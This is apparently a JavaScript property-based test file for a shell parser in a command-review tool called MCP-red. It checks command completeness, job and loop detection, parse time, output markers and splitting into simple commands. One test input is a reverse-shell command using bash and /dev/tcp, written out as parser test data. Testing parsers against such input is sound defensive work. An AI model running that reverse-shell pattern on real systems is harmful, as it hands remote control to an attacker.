// Where a command ends, by bash's grammar and by MCP-red's marks.
import fc from 'fast-check';
import t from 'tap';
import { marksIn, printedMark, withoutMarks } from '../../sidecar/review/steps/marks.js';
import { syntaxOf } from '../../sidecar/formats/shell-syntax.js';
import { simpleCommands } from '../../sidecar/formats/shell-words.js';
import { holds } from '../fixtures/property.js';

const PIECES = [...' \t\n\r\\\'"`;&|()<>{}$#!a\0\u2028\ud800', '<<', '<<-', '$((', 'if ', 'fi', 'case ', 'done'];
const noise = fc.array(fc.constantFrom(...PIECES), { maxLength: 40 }).map((pieces) => pieces.join(''));

/** Each is one command, for which bash asks for every line. */
const SIMPLE = fc.constantFrom(
  ...['true', 'echo if done fi', 'echo a#b $# ${#x}', 'echo \\" \\( \\\\', `echo "it's" '"' '\\'`, "echo $'a\\'b'"],
  ...['echo $((1 << 2))', 'cat <<<word 2>&1', 'echo "a && b |"', 'echo $(echo a) `echo b`'],
  ...["echo 'a\nfi\n'", 'echo "a\n\\"\nb"', 'echo a \\\n b', 'echo `echo a\necho b`', 'echo $(\necho a\n)'],
  ...[`echo "$(echo "it's")"`, `echo "\${x:-"it's"}" \${x//(/}`, 'x="$(cat <<E\nit"s\nE\n)"', 'echo ${x:-\n}'],
  ...[
    'while read x; do :; done<f',
    'if a; then { b; } fi>x',
    'function f {\n:\n}',
    '[[ -f a &&\n-f b ]]',
    'coproc {\n:\n}',
  ],
);
/** Nothing can follow these on their last line. */
const LAST = fc.constantFrom(
  ...["cat <<E\nit's (\n E\ndone\nE", "cat <<'E F' | cat\nE\n\nE F", 'cat <<-E\n\ta\n\tE', 'cat <<A <<"B"\nB\nA\nA\nB'],
  ...["true # it's (", 'true # \\', 'true &', 'true;'],
);
const { command } = fc.letrec((tie) => {
  const around = (make) => fc.tuple(tie('command'), tie('command')).map((inner) => make(...inner));
  return {
    part: fc.oneof(
      { maxDepth: 3, depthIdentifier: 'shell' },
      SIMPLE,
      around((a, b) => `if ${a}\nthen\n${b}\nfi`),
      around((a, b) => `if true; then ${a}\nelse ${b}\nfi`),
      around((a, b) => `for i in 1 done\ndo ${a}\n${b}\ndone`),
      around((a, b) => `while ${a}\ndo\n\n${b}\ndone`),
      around((a, b) => `case x in\na) ${a}\n;;\n*) ${b}\n;;\nesac`),
      around((a, b) => `{ ${a}\n${b}\n}`),
      around((a, b) => `( ${a}\n${b}\n)`),
      around((a) => `f() {\n${a}\n}`),
    ),
    command: fc.oneof(
      { maxDepth: 3, depthIdentifier: 'shell' },
      fc.oneof(SIMPLE, LAST),
      tie('part'),
      fc
        .tuple(tie('part'), fc.constantFrom(' &&\n', ' ||\n\n', ' |\n', ' && # why\n', ' | ', '; '), tie('command'))
        .map((all) => all.join('')),
    ),
  };
});

t.test('a command is incomplete at each of its lines but the last', async (t) => {
  holds(
    t,
    command,
    (text) => {
      const lines = text.split('\n');
      return lines.every((_, at) => syntaxOf(lines.slice(0, at + 1).join('\n')).isIncomplete === at < lines.length - 1);
    },
    { numRuns: 500 },
  );
});

t.test('jobs, loops and simple commands are told apart', async (t) => {
  for (const [text, expected] of Object.entries({
    'ls -l "a & b" >x 2>&1 &>y # &': ['isSimple'],
    'echo for a\\&b': ['isSimple'],
    'a && b |& c': [],
    'a\nb': [],
    'echo $(a)': [],
    '(a &)': ['hasBackground'],
    'a& b': ['hasBackground'],
    'until a; do b; done': ['hasLoop'],
  })) {
    const syntax = syntaxOf(text);
    t.strictSame(
      Object.keys(syntax).filter((key) => syntax[key]),
      expected,
      text,
    );
  }
});

t.test('any text has a syntax, in time that grows with its length', async (t) => {
  holds(t, noise, (text) => typeof syntaxOf(text).isIncomplete === 'boolean', { numRuns: 2000 });
  t.equal(syntaxOf('a'.repeat(1e7)).isIncomplete, false);
  for (const piece of [
    '"$(',
    '${',
    'a',
    ' ',
    '(',
    "'",
    '\\',
    '#\n',
    'if ',
    '<<a ',
    "<<'",
    '<< "',
    '<<a\n',
    '<<a\na\n',
    '<<-a\n\t',
  ]) {
    const started = process.cpuUsage();
    syntaxOf(piece.repeat(100_000 / piece.length));
    t.ok(process.cpuUsage(started).user < 1e6, JSON.stringify(piece));
  }
});

const ids = fc
  .tuple(fc.nat(), fc.stringMatching(/^[a-z0-9]{1,12}$/), fc.nat(), fc.nat())
  .map(([time, name, ...serial]) => {
    return (word) => `___CMD_${time}_${name}____${word}_${serial[0]}_${serial[1].toString(16)}`;
  });
const sent = (mark, text) => `echo "${mark('START')}"; ${text}; echo "${mark('END')}:$?"`;

t.test('any command comes out of its marks, and their printed forms are found', async (t) => {
  holds(t, ids, ids, noise, (mark, inner, text) =>
    [text, sent(inner, text)].every((each) => withoutMarks(sent(mark, each), marksIn(sent(mark, each))) === each),
  );
  holds(t, ids, noise, fc.nat(255), (mark, output, exit) => {
    const { key } = marksIn(sent(mark, 'true'));
    return [[mark('START')], [`${mark('END')}:${exit}`, exit]].every(([printed, status]) => {
      const from = Buffer.byteLength(output);
      const found = printedMark(output + printed, [0, from + printed.length + 1], 0);
      return found.key === key && found.exit === status && found.range[0] === from;
    });
  });
});

t.test('the echo of a marked command is no printed mark, and other text has none', async (t) => {
  holds(t, ids, noise, (mark, text) =>
    [text, sent(mark, text), `${mark('END')}:`, `${mark('END')}:0 more`].every(
      (line) => !printedMark(line, [0, 999], 0),
    ),
  );
  holds(t, ids, noise, (mark, text) => !marksIn(text) && !marksIn(`: ${sent(mark, text)}`));
  const started = process.cpuUsage();
  for (const long of ['___CMD_1_'.repeat(100_000), `echo "___CMD_${'1'.repeat(1e6)}`]) {
    t.notOk(marksIn(long) ?? printedMark(long, [0, long.length + 1], 0));
  }
  t.ok(process.cpuUsage(started).user < 1e6);
});

t.test('shell text is split into simple commands', async (t) => {
  const cases = {
    'a "b c" d\\ e # f; g': ['a,b c,d e'],
    'bash -i >& /dev/tcp/a/1 0>&1 | tee 2>log': ['bash,-i </dev/tcp/a/1,1', 'tee <log'],
    'cat <<A <<-"B"\nAa\nA\nid\n\tB\nls <<<x': ['cat', 'ls'],
    'echo $(id) b; case x in x) un\\\nset y;; esac': ['echo', 'id', ':,b', 'case,x,in,x', 'unset,y', 'esac'],
    "x=(a b) echo it's; id": ["echo,it's", 'id'],
  };
  const shown = ({ words, files }) => (files.length > 0 ? `${words} <${files}` : `${words}`);
  for (const [text, expected] of Object.entries(cases)) t.strictSame(simpleCommands(text).map(shown), expected, text);
  t.strictSame(simpleCommands('echo "a $(id)"')[0].substitutions, ['$(id)']);
  const quoted = (word) => `'${word.replaceAll("'", `'\\''`)}'`;
  holds(
    t,
    fc.string({ unit: fc.constantFrom(...'a #\\\'"<>&;|()`\n') }),
    (word) => simpleCommands(word).length <= word.length && simpleCommands(`x ${quoted(word)}`)[0].words[1] === word,
  );
});
